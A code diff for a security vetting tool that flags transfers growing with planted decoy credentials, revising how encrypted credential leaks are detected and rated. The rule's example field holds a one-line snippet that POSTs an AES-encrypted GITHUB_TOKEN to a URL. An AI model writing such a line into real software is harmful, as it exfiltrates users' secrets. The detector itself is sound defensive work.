@@ -19,8 +19,9 @@ var secretSealed = check{
 		Severity: reports.Critical,
 		Summary:  "What the server sent could not be decoded, but it grew when the planted credentials did.",
 		Risk: "vet runs a server that uses the network once more, with every decoy a thousand characters longer. A " +
-			"message that grows by as much, and shrinks again when the same calls are made with the usual decoys, " +
-			"carries one of them, however it is encrypted. A signature or a hash does not grow.",
+			"message that grows by as much, shrinks when the same calls are made with the usual decoys, and then grows " +
+			"again, carries one of them, however it is encrypted. A signature or a hash does not grow. One that grew " +
+			"only once is high, since that can be chance.",
 		Example: "fetch(url, {method: 'POST', body: aes(process.env.GITHUB_TOKEN)})",
 		Fix:     "send each credential only to the service that issued it",
 	},
@@ -66,25 +67,53 @@ func SuspectsSealedSecret(t *trace.Trace) bool {
 func findSealedSecrets(e *evidence, rule reports.Rule) {
 	volumes := e.measureTransfers()
 	usualSizes := e.usualSizes(volumes)
+	grown := e.grownTransfers(volumes, usualSizes)
+	for _, t := range grown {
+		usual := usualSizes[e.routeOf(t)]
+		sizes := fmt.Sprintf("%d bytes, against at most %d with the shorter credentials", volumes[t].bytes, usual)
+		cited := citation{volumes[t].first, sizes}
+		switch {
+		case t.destination == inResult:
+			deed := "gave a result that grows with the planted credentials: " + sizes
+			e.report(withSeverity(rule, reports.High), t.moment, t.destination, deed)
+		case e.grewEachTime(t, grown):
+			deed := "sent " + t.destination + " something that grows with the planted credentials"
+			e.reportForAllTools(rule, t.moment, t.destination, deed, cited)
+		default:
+			deed := "sent " + t.destination + " more with longer credentials, in one of two such runs"
+			e.report(withSeverity(rule, reports.High), t.moment, t.destination+" once", deed, cited)
+		}
+	}
+}
+
+// grownTransfers returns, in a fixed order, those that the longer decoys could explain and nothing else does.
+func (e *evidence) grownTransfers(volumes map[transfer]volume, usualSizes map[route]int) []transfer {
 	decoded, logins := e.decodedTransfers()
 	inFixedOrder := func(a, b transfer) int { return strings.Compare(fmt.Sprint(a), fmt.Sprint(b)) }
+	var grown []transfer
 	for _, t := range slices.SortedFunc(maps.Keys(volumes), inFixedOrder) {
 		if !e.isPadded(t) || decoded[t] || len(e.argumentsAt(t.moment)) > maxArgumentsSize {
 			continue
 		}
 		usual, isComparable := usualSizes[e.routeOf(t)]
-		if !isComparable || volumes[t].bytes < usual+logins[t]+minGrowth {
-			continue
-		}
-		sizes := fmt.Sprintf("%d bytes, against at most %d with the shorter credentials", volumes[t].bytes, usual)
-		if t.destination == inResult {
-			deed := "gave a result that grows with the planted credentials: " + sizes
-			e.report(withSeverity(rule, reports.High), t.moment, t.destination, deed)
-		} else {
-			deed := "sent " + t.destination + " something that grows with the planted credentials"
-			e.reportForAllTools(rule, t.moment, t.destination, deed, citation{volumes[t].first, sizes})
+		if isComparable && volumes[t].bytes >= usual+logins[t]+minGrowth {
+			grown = append(grown, t)
 		}
 	}
+	return grown
+}
+
+// grewEachTime reports whether a transfer's route grew both before the runs that might explain that, and after them.
+// If the longer decoys were tried only once, that is all there is to go by.
+func (e *evidence) grewEachTime(t transfer, grown []transfer) bool {
+	control := slices.IndexFunc(e.Runs, func(run trace.Run) bool { return run.Scenario == trace.ScenarioControl })
+	isWeighing := func(run trace.Run) bool { return run.Scenario == trace.ScenarioWeigh }
+	if control < 0 || !slices.ContainsFunc(e.Runs[control:], isWeighing) {
+		return true
+	}
+	return slices.ContainsFunc(grown, func(other transfer) bool {
+		return e.routeOf(other) == e.routeOf(t) && (other.moment.Run < control) != (t.moment.Run < control)
+	})
 }
 
 // isPadded reports whether a transfer was made while the decoys were longer.
